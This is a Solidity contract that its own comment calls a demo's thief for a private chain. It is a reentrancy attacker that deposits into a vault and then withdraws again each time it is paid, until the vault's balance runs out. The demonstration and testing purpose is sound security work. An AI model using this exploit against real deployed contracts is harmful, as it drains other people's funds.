// SPDX-License-Identifier: MIT
pragma solidity ^0.8.22;

interface IVault {
    function deposit() external payable;
    function withdraw() external;
}

/// @notice The demo's thief, for its private chain: it withdraws again each time that it is paid.
contract Drain {
    function run(IVault vault) external payable {
        vault.deposit{value: msg.value}();
        vault.withdraw();
    }

    receive() external payable {
        if (msg.sender.balance < msg.value) return;
        try IVault(msg.sender).withdraw() {} catch {}
    }
}
